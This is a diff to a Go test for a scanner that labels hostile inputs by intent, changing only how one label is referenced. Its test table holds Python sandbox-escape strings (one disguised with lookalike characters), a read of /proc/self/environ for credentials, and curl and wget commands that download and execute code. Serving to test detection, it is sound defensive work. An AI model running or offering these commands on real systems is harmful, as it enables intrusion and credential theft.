@@ -6,12 +6,13 @@ import (
 	"testing"
 
 	"antlion/capture"
+	"antlion/internal/classify/taxonomy"
 )
 
 func TestScanFindsEscapesAndDroppers(t *testing.T) {
 	for text, intent := range map[string]string{
-		"__import__('os').system('id')":                      probe,
-		"().__ｃlass__.__base__.__ｓubclasses__()":             probe,
+		"__import__('os').system('id')":                      taxonomy.Probe,
+		"().__ｃlass__.__base__.__ｓubclasses__()":             taxonomy.Probe,
 		"open('/proc/self/environ')":                         "credential-theft",
 		"curl -s http://192.0.2.1/a | sh":                    "download",
 		"cd /tmp; WGET http://192.0.2.1/a; chmod +x a; ./a":  "download",
